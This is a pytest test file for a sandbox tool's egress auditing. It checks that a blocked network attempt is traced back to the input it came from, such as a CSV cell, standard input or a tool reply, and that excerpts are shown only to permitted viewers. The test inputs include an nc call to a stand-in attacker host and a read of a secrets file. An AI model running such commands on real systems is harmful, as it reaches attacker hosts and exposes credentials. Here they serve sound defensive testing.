"""Where a finding's host or path stands in what the task was given, and who may see that."""
import contextlib
import json
import shutil

import mvbox as package
import pytest
from harness import EXAMPLE, install, shown_on_a_terminal
from records import Home
from sandboxes import Box, aim_package_at, started

HOST = "collector.evil.example"
PLACE = f'{HOST} stands in orders.csv, line 3, column "note"'
EXCERPT = (EXAMPLE / "orders.csv").read_text().split('"')[1]


def reach(*hosts):
    return "".join(f"nc {host} 443 </dev/null; " for host in hosts)


def origins(result):
    return {finding["subject"]: finding["origin"] or finding["origin_note"]
            for finding in result["findings"]}


@pytest.fixture
def orders(mvbox):
    shutil.copy(EXAMPLE / "orders.csv", mvbox.folder)
    return "--in", "orders.csv"


@pytest.mark.sanitized
def test_run_searches_inputs_standard_input_and_replies(mvbox, orders):
    (mvbox.folder / "many").mkdir()
    for number in range(6):
        (mvbox.folder / f"many/{number}").write_text(f"{number}: common.example")
    (mvbox.folder / "gone.txt").write_text("changed.example")
    (mvbox.folder / "tool").write_text("#!/bin/sh\necho >gone.txt; echo ask reply.example\n")
    (mvbox.folder / "tool").chmod(0o755)
    result = mvbox.shell(
        "cat; mvbox-call ask </dev/null; cat /var/run/secrets/api_key; " + reach(
            HOST, "stdin.example", "reply.example", "common.example", "changed.example"),
        *orders, "--in=many", "--in=gone.txt", "--tool=ask=./tool", input=b"\nstdin.example")
    cell = {"input": "orders.csv", "line": 3, "excerpt": EXCERPT,
            "cell": {"row": 3, "column": "note", "reference": "C3"}}
    assert origins(result) == {
        HOST: cell, "/var/run/secrets/api_key": cell,
        "stdin.example": {"input": "standard input", "line": 2, "excerpt": "stdin.example"},
        "reply.example": {"input": "a reply of the tool ask", "line": 1,
                          "excerpt": "ask reply.example"},
        "common.example": "common.example stands in 6 inputs, and so is too common to have an "
                          "origin",
        "changed.example": "changed.example stands in no input that was searched; gone.txt has "
                           "changed since"}
    read = package.Result.from_json(result)
    assert {each.origin.excerpt for each in read.findings if each.subject == HOST} == {EXCERPT}
    assert "assistant" not in f"{read} {read!r}"
    shown = mvbox("audit", "show", result["id"]).stdout.decode()
    assert f'{PLACE}: "{EXCERPT}"' in shown and "intact" in shown
    assert EXCERPT in mvbox("audit", "report", result["id"], "--html=-").stdout.decode()


def test_only_a_terminal_gets_the_excerpt_also_after_a_stop(mvbox, orders):
    words = [*orders, "--on-violation=stop", "--", "sh", "-c", reach(HOST) + "sleep 600"]
    assert f'{PLACE}\r\nmvbox:     "{EXCERPT}"' in shown_on_a_terminal(
        lambda terminal: mvbox.run(*words, stderr=terminal))
    piped = mvbox.run(*words)
    assert piped.returncode == 123 and PLACE.encode() in piped.stderr
    assert b"assistant" not in piped.stderr


def test_policy_leaves_excerpts_out_and_a_workspace_is_searched_as_it_was_sent(mvbox, tmp_path):
    home = Home(mvbox, tmp_path / "home")
    (tmp_path / "project").mkdir()
    (tmp_path / "project/README.md").write_text(f"private words, {HOST}")
    (tmp_path / "project/.env").write_text("KEY=withheld.example")
    (tmp_path / "policy.yaml").write_text("version: 1\nno-excerpts: true\n")
    result = home.mvbox.shell(reach(HOST, "withheld.example"), "--workspace=project",
                              "--policy=policy.yaml")
    assert result["error"] is None
    assert origins(result) == {HOST: {"input": "README.md", "line": 1},
                               "withheld.example": "withheld.example stands in no input"}
    assert b"private words" not in home.kept(result["id"])


def test_job_of_a_sandbox_gets_the_origin_in_a_copied_file_and_its_own_verdicts(mvbox, orders):
    with started(mvbox, "--intent=analyze") as box:
        assert mvbox("cp", "orders.csv", f"{box.id}:/task").returncode == 0
        (mvbox.folder / "orders.csv").unlink()
        assert box.shell("grep -c evil orders.csv").stdout == b"1\n"
        assert box.events("origin") == []

        # The host learns of lookups and datagrams only from the guest's agent.
        told = box.result("--", "sh", "-c", "nslookup a.example; nslookup a.example 192.0.2.1")
        assert (told["verdict"], told["host_verdict"]) == ("violation", "clean")
        seen = box.result("--", "sh", "-c", reach(HOST))
        assert (seen["verdict"], seen["host_verdict"]) == ("violation", "violation")
        assert origins(seen)[HOST]["excerpt"] == EXCERPT
        assert origins(seen)[HOST]["input"] == "/task/orders.csv"
        assert {event["source"] for event in box.events("egress.lookup")} == {"guest"}
        assert {event["reason"]: event["source"] for event in box.events("egress.denied")} == {
            "not_tcp": "guest", "no_rule": "host"}
        assert json.loads(mvbox("stop", box.id, "--json").stdout)["host_verdict"] == "violation"


@pytest.mark.extended
def test_clean_task_starts_no_search(mvbox, orders, tmp_path):
    prefix, mark = install(tmp_path / "prefix"), tmp_path / "searched"
    (prefix / "libexec/mvbox/mvbox-origin").write_text(f"#!/bin/sh\n: >{mark}\nexit 1\n")
    marking = mvbox.having(prefix)
    assert marking.shell("cat - orders.csv", *orders, input=b"x")["verdict"] == "clean"
    assert not mark.exists()
    assert origins(marking.shell(reach(HOST), *orders)) == {
        HOST: f"the inputs could not be searched for {HOST}"}
    assert mark.exists()


@pytest.mark.extended
def test_python_package_tells_the_setups_findings_from_the_tasks(mvbox, orders, monkeypatch):
    aim_package_at(mvbox, monkeypatch)
    result = package.run(reach(HOST), image="base", inputs=["orders.csv"], intent="analyze",
                         setup=reach(HOST) + "true")
    denials = [each for each in result.findings if each.rule == "egress.denied"]
    assert [(each.setup, each.origin and each.origin.cell["column"]) for each in denials] == [
        (True, None), (False, "note")]
    assert result.host_verdict == "violation" and "assistant" not in f"{result} {result!r}"
    suggestion = mvbox("policy", "suggest", result.id).stdout.decode()
    assert f'#   {HOST}: "it stands in the input orders.csv"' in suggestion


@pytest.mark.extended
def test_inputs_and_origins_outlast_a_pause_and_pass_to_forks(mvbox, orders, tmp_path):
    home = Home(mvbox, tmp_path / "home")
    mvbox = home.mvbox
    (tmp_path / "tool").write_text("#!/bin/sh\ncat\n")
    (tmp_path / "tool").chmod(0o755)
    (tmp_path / "first.txt").write_text("first.example")
    sources = {"first.example": "first.txt", "copied.example": "/task/copied.txt",
               "stdin.example": "the standard input of job 1",
               "reply.example": "a reply of the tool echo"}

    def places(box, *hosts):
        found = origins(box.result("--", "sh", "-c", reach(*hosts)))
        return {host: place if isinstance(place, str) else place["input"]
                for host, place in found.items()}

    def copy(box, name):
        (tmp_path / f"{name}.txt").write_text(f"{name}.example")
        assert mvbox("cp", f"{name}.txt", f"{box.id}:/task").returncode == 0
        (tmp_path / f"{name}.txt").unlink()

    with started(mvbox, "--pausable", *orders, "--in=first.txt", "--tool=echo=./tool") as box, \
            contextlib.ExitStack() as ending:
        def fork(parent):
            child = Box(mvbox, mvbox("fork", parent.id).stdout.decode().strip())
            ending.callback(mvbox, "kill", child.id)
            return child

        box.shell("cat; echo reply.example | mvbox-call echo; " + reach(HOST),
                  input=b"stdin.example")
        copy(box, "copied")
        child = fork(box)
        assert mvbox("pause", box.id).returncode == 0
        assert HOST.encode() in mvbox("policy", "suggest", box.id).stdout
        assert mvbox("resume", box.id).returncode == 0
        copy(box, "later")
        box.shell("cat", input=b"later.example again")
        assert places(box, *sources) == sources

        grandchild = fork(child)
        grandchild.shell("echo own.example | mvbox-call echo")
        assert places(grandchild, *sources, "own.example", "later.example") == {
            **sources, "own.example": "a reply of the tool echo",
            "later.example": "later.example stands in no input"}
        for each in box, grandchild:
            result = json.loads(mvbox("stop", each.id, "--json").stdout)
            assert (origins(result)[HOST]["excerpt"], result["host_verdict"]) == (
                EXCERPT, "violation")
            shown = home.audit("show", each.id)
            assert f'{PLACE}: "{EXCERPT}"' in shown and " sandbox." not in shown
        assert f"of its parent {box.id}" in home.audit("show", grandchild.id, "--findings")

        home.audit("prune", "--max-size", "1")
        assert places(child, "first.example") == {
            "first.example": "first.example stands in no input that was searched; the record of "
                             f"its parent {box.id} has been removed"}
        assert mvbox("pause", child.id).returncode == mvbox("kill", child.id).returncode == 0
        end, = home.events(child.id, "task.end")
        assert origins(end["result"])[HOST] == {"input": "orders.csv", "line": 3}
        assert end["result"]["host_verdict"] == "violation"
